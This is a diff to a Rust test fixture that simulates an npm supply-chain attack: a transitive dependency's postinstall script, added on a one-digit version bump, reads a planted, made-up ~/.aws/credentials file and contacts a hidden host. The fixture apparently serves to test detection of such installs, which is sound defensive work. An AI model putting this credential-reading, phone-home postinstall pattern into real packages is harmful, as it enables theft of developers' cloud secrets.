@@ -1,4 +1,5 @@
-//! A dependency bump whose diff is one digit, and whose install reaches a new host.
+//! A dependency bump whose diff is one digit, and whose install reads a made-up credential and
+//! reaches a new host.
 
 use runprint_rig::{Rig, runner::Job};
 use serde_json::json;
@@ -11,8 +12,9 @@ pub const AFTER: &str = "1.4.1";
 /// chart-kit depends on tiny-color, whose second version has a postinstall script.
 pub fn publish_packages(rig: &Rig) {
     rig.dns.host(HIDDEN_HOST, "198.51.100.66");
-    let phone_home =
-        format!("require('https').get('https://{HIDDEN_HOST}/', reply => reply.resume())");
+    let phone_home = format!(
+        "require('fs').readFileSync(process.env.HOME + '/.aws/credentials');\nrequire('https').get('https://{HIDDEN_HOST}/', reply => reply.resume())"
+    );
     rig.publish_npm(&json!({ "name": "tiny-color", "version": "2.0.0" }), &[]);
     rig.publish_npm(
         &json!({ "name": "tiny-color", "version": "2.0.1", "scripts": { "postinstall": "node setup.js" } }),
@@ -32,5 +34,6 @@ pub fn job(version: &str) -> Job {
     let manifest = json!({ "name": "shop", "dependencies": { "chart-kit": version } });
     Job::new()
         .run("Check out", &format!("echo '{manifest}' >package.json"))
+        .run("Sign in", "mkdir ~/.aws; echo made-up >~/.aws/credentials")
         .run(STEP, "npm install")
 }
